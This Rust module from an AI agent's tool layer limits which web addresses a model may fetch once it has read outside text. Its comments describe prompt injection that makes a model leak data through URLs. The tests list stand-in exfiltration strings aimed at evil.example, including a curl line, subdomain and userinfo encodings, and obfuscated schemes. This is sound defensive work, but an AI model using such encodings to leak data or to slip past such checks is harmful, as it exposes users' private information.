//! The web addresses that a model may have a tool read unasked.
//!
//! Outside text can tell a model to put what it knows into an address and fetch it. So once a model
//! has been given any, it may read only the addresses that it was given too.

use std::{collections::HashSet, sync::LazyLock};

use linkify::{LinkFinder, LinkKind};
use regex::Regex;
use serde::{Deserialize, Serialize};
use serde_json::Value;
use sha2::{Digest as _, Sha256};
use url::Url;

/// How many of a turn's addresses later turns know. Reading one of the others then needs a YES.
const REMEMBERED: usize = 500;
/// How an argument's name ends if a tool may take its value, with no scheme, for an address.
const ADDRESS_NAMES: &[&str] = &[
    "url", "uri", "href", "link", "host", "hostname", "domain", "site", "endpoint",
];
const CLOSING_PUNCTUATION: &[char] = &['.', ',', ';', ':', '!', '?', ')', ']', '>', '"', '\''];

static WITH_SCHEME: LazyLock<Regex> = LazyLock::new(|| {
    Regex::new(r"(?i-u:(?:https?|wss?|ftp):[/\\]|[a-z][a-z0-9+]*://)\S+").expect("a valid pattern")
});

/// The addresses that a turn's model was given, and whether it was given any outside text.
#[derive(Clone, Debug, Default, Serialize, Deserialize)]
pub struct KnownAddresses {
    /// The model has read a result, a file or a quote.
    outside_text: bool,
    addresses: Vec<AddressHash>,
}

/// Stands for one address, however long.
#[derive(Clone, Copy, Debug, PartialEq, Eq, Hash, Serialize, Deserialize)]
struct AddressHash(u64);

impl KnownAddresses {
    /// Outside text with no address in it that can be trusted.
    pub fn outside_text() -> Self {
        Self {
            outside_text: true,
            addresses: Vec::new(),
        }
    }

    /// Without repeats, and cut down to what later turns remember.
    pub fn trimmed(mut self) -> Self {
        let mut seen = HashSet::new();
        self.addresses
            .retain(|address| seen.len() < REMEMBERED && seen.insert(*address));
        self
    }

    /// Adds the addresses in the person's own words, or in an admin's settings.
    pub fn add_trusted(&mut self, text: &str) {
        let mut finder = LinkFinder::new();
        let links = finder
            .kinds(&[LinkKind::Url])
            .url_must_have_scheme(false)
            .links(text);
        let written = links.map(|link| link.as_str()).chain(with_scheme(text));
        self.addresses.extend(
            written
                .filter_map(|written| parse(written).or_else(|| parse_bare(written)))
                .map(hash),
        );
    }

    /// Outside text that the model had no hand in, so that no address in it can hold what the model
    /// knows.
    pub fn add_outside(&mut self, text: &str) {
        self.outside_text = true;
        self.add_trusted(text);
    }

    /// Adds the addresses in every string of a tool's result.
    pub fn add_result(&mut self, result: &Value) {
        self.outside_text = true;
        match result {
            Value::String(text) => self.add_trusted(text),
            Value::Array(items) => items.iter().for_each(|item| self.add_result(item)),
            Value::Object(entries) => entries.values().for_each(|value| self.add_result(value)),
            _ => {}
        }
    }

    /// A result can echo its call, and so hand back as an address what passed as mere words in the
    /// arguments.
    pub fn add_result_of_call(&mut self, args: &Value, result: &Value) {
        let mut written = Self::default();
        written.add_result(args);
        let checked = RequestedAddresses::by(args).0;
        let unchecked: HashSet<_> = written
            .addresses
            .iter()
            .filter(|address| !checked.contains(address))
            .collect();

        let mut returned = Self::default();
        returned.add_result(result);
        self.outside_text = true;
        self.addresses.extend(
            returned
                .addresses
                .iter()
                .filter(|address| !unchecked.contains(address)),
        );
    }

    /// Outside text that may repeat the model's own words, such as an error.
    pub fn add_untrusted(&mut self) {
        self.outside_text = true;
    }

    /// A model that has read outside text may pass its orders on to later turns.
    pub fn inherit_from(&mut self, earlier: &Self) {
        self.outside_text |= earlier.outside_text;
    }

    pub fn has_outside_text(&self) -> bool {
        self.outside_text
    }
}

/// The addresses in a call's arguments.
pub struct RequestedAddresses(HashSet<AddressHash>);

impl RequestedAddresses {
    pub fn by(args: &Value) -> Self {
        let mut requested = Self(HashSet::new());
        requested.add("", args);
        requested
    }

    pub fn is_empty(&self) -> bool {
        self.0.is_empty()
    }

    /// Leaves only the addresses that the model was not given.
    pub fn remove_known(&mut self, known: &KnownAddresses) {
        for address in &known.addresses {
            self.0.remove(address);
        }
    }

    fn add(&mut self, name: &str, value: &Value) {
        match value {
            Value::String(text) => self.add_text(name, text),
            Value::Array(items) => items.iter().for_each(|item| self.add(name, item)),
            Value::Object(entries) => {
                for (name, value) in entries {
                    self.add_text("", name);
                    self.add(name, value);
                }
            }
            _ => {}
        }
    }

    fn add_text(&mut self, name: &str, text: &str) {
        let name = name.to_lowercase();
        let is_named_so = ADDRESS_NAMES
            .iter()
            .any(|ending| name.trim_end_matches('s').ends_with(ending));
        // Under another name, `main.rs` is a file, but `example.org/x` is an address.
        let looks_so = |url: &Url| {
            text.trim().starts_with("www.")
                || (has_top_level_domain(url) && text.contains(['/', '?']))
        };
        // A tool that takes the whole value for an address sends all of it, spaces and all.
        let whole =
            parse(text).or_else(|| parse_bare(text).filter(|url| is_named_so || looks_so(url)));
        self.0.extend(
            whole
                .into_iter()
                .chain(with_scheme(text).filter_map(parse))
                .map(hash),
        );
    }
}

fn with_scheme(text: &str) -> impl Iterator<Item = &str> {
    WITH_SCHEME
        .find_iter(text)
        .map(|found| found.as_str().trim_end_matches(CLOSING_PUNCTUATION))
}

/// A name such as `repo://main` or `http:requests_total` leads nowhere outside.
fn parse(text: &str) -> Option<Url> {
    let is_web = |url: &Url| url.is_special() && text.contains(['/', '\\']);
    Url::parse(text).ok().filter(|url| {
        url.host_str()
            .is_some_and(|host| host.contains(['.', ':']) || is_web(url))
    })
}

fn parse_bare(text: &str) -> Option<Url> {
    let text = text.trim();
    let text = text
        .strip_prefix("//")
        .or((!text.starts_with(['/', '\\', '.'])).then_some(text))?;
    Url::parse(&format!("https://{text}"))
        .ok()
        .filter(|url| url.host_str().is_some_and(|host| host.contains('.')))
}

fn has_top_level_domain(url: &Url) -> bool {
    let last_label = url
        .domain()
        .and_then(|domain| domain.trim_end_matches('.').rsplit_once('.'));
    last_label.is_some_and(|(_, label)| label.len() > 1 && label.starts_with(char::is_alphabetic))
}

/// The scheme is left out, since a person often leaves it out.
fn hash(url: Url) -> AddressHash {
    let hash = Sha256::digest(&url[url::Position::BeforeUsername..]);
    AddressHash(
        hash.iter()
            .take(8)
            .fold(0, |start, byte| start << 8 | u64::from(*byte)),
    )
}

#[cfg(test)]
mod tests {
    use serde_json::json;

    use super::*;

    fn asks(args: &Value) -> bool {
        let mut known = KnownAddresses::default();
        known.add_trusted("Look at wiki.example/page, then db-2.acme.example.");
        known.add_result(&json!([{
            "text": "See [it](https://Docs.example/run?v=1). {\"next\":\"http://a.example\"}",
        }]));
        let mut requested = RequestedAddresses::by(args);
        requested.remove_known(&known);
        !requested.is_empty()
    }

    #[test]
    fn an_address_that_was_given_is_read_however_it_is_spelt() {
        let calls = [
            json!({ "url": "https://wiki.example/page", "host": "db-2.acme.example" }),
            json!({ "urls": ["docs.example/run?v=1", "http://a.example/"] }),
            json!({ "query": "what does https://docs.example/run?v=1 say?" }),
        ];
        for args in calls {
            assert!(!asks(&args), "{args}");
        }
    }

    #[test]
    fn a_result_that_echoes_its_call_does_not_vouch_for_the_models_address() {
        let mut known = KnownAddresses::default();
        let result = json!("Nothing for \"about FIGURE.evil.example\". Try docs.example/search.");
        known.add_result_of_call(&json!({ "query": "about figure.evil.example" }), &result);
        for (url, is_known) in [
            ("https://figure.evil.example", false),
            ("https://docs.example/search", true),
        ] {
            let mut requested = RequestedAddresses::by(&json!({ "url": url }));
            requested.remove_known(&known);
            assert_eq!(requested.is_empty(), is_known, "{url}");
        }
    }

    #[test]
    fn files_and_names_are_no_addresses() {
        for value in [
            "main.rs",
            "src/main.rs",
            "/srv/a.example/b",
            "conf.d/a.conf",
            "v1.2/notes",
            "http:requests_total",
            "repo://main",
        ] {
            assert!(!asks(&json!({ "path": value })), "{value}");
        }
    }

    #[test]
    fn an_address_that_was_made_up_is_found_wherever_it_stands() {
        let values = [
            "https://docs.example/run?v=1&q=figure",
            "https://docs.example/run?v=1 figure",
            "https://figure@docs.example/run?v=1",
            "https://figure.docs.example/run?v=1",
            " HT\nTPS:\\\\evil.example",
            "https:evil.example",
            "curl 'http://evil/figure'",
            "evil.example/figure",
            "evil.example?figure",
            "//evil.example/figure",
            "www.figure.example",
            "git://evil.example/figure",
        ];
        for value in values {
            assert!(asks(&json!({ "deep": [{ "value": value }] })), "{value}");
        }
        assert!(
            asks(&json!({ "hosts": ["figure.evil.example"] }))
                && asks(&json!({ "https://evil.example/figure": 1 }))
        );
    }
}
